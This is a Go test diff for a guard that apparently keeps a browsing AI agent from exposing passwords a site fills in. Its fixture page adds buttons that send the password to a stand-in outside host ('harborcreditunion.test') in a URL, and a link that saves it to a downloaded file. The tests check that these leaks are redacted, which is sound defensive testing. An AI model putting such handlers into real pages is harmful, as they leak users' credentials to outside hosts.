@@ -78,6 +78,9 @@ func TestGuardKeepsTheAgentFromWritingProtectedFields(t *testing.T) {
 // leakyPage fills a field from its site, as a password manager would, and is careless with the value.
 const leakyPage = `<!doctype html><title>Sign in</title><body style="background: white"><style>* { caret-color: transparent; outline: 0 }</style>
 <form><input id=it type=TO><button type=button id=show onclick="it.type = 'text'; echo.textContent = it.value">Show</button></form><p id=echo></p>
+<a id=save download=account.txt onclick="href = self.URL.createObjectURL(new Blob([it.value]))" href=#>Save</a>
+<button id=refused onclick="location = 'http://harborcreditunion.test/?'.padEnd(190, 'a') + it.value">Send</button>
+<button id=long onclick="location = (origin + '/check?').padEnd(1990, 'a') + it.value">Go on</button>
 <script>fetch("/value").then((reply) => reply.text()).then((value) => {
 	it.value = value; it.setAttribute("value", value); console.log("filled", value, {value});
 	return fetch("/check?v=" + encodeURIComponent(value), {method: "POST", body: JSON.stringify({v: btoa(value)})})
@@ -118,7 +121,7 @@ func TestGuardKeepsAFilledPasswordOutOfEverything(t *testing.T) {
 	t.Parallel()
 	const password, sameLength, plain = "tulip-Quartz-41", "maple-Garnet-77", "daisy-Basalt-63"
 	serveValue := func(value string) *site { return serve(t, templates{"/": leakyPage, "/value": value, "/check": "ok"}) }
-	h := newHome(t).profile(`{extends: local, permission: full}`)
+	h := newHome(t).profile(`{extends: local, permission: full, network: {resolve: [harborcreditunion.test=127.0.0.1]}}`)
 	a := h.mcp("--log-level", "debug")
 	shown := func(value, fieldType string) prober {
 		v := a.prober(t)
@@ -153,6 +156,20 @@ func TestGuardKeepsAFilledPasswordOutOfEverything(t *testing.T) {
 	if control.screenshot() == shown("other-Value-00", "text").screenshot() {
 		t.Error("the control's screenshot does not show its value")
 	}
+
+	t.Run("in a download and in refused and long addresses", func(t *testing.T) {
+		v := a.prober(t)
+		v.open(serveValue(password).URL + "/?to=password")
+		v.ok("browser_click", args{"target": "#save"})
+		v.ok("browser_downloads", nil)
+		wantIn(t, a.in(t).ok("read_artifact", args{"name": "account.txt"}), "[secret:field]")
+		// Each address is cut short in the reply, in the middle of the value.
+		for _, button := range []string{"#refused", "#long"} {
+			told := v.ok("browser_click", args{"target": button})
+			wantIn(t, told, "aaa[secret:")
+			wantNotIn(t, told, password[:7])
+		}
+	})
 
 	h.wantNothingStored(a, plain, password, strings.ToUpper(password))
 }
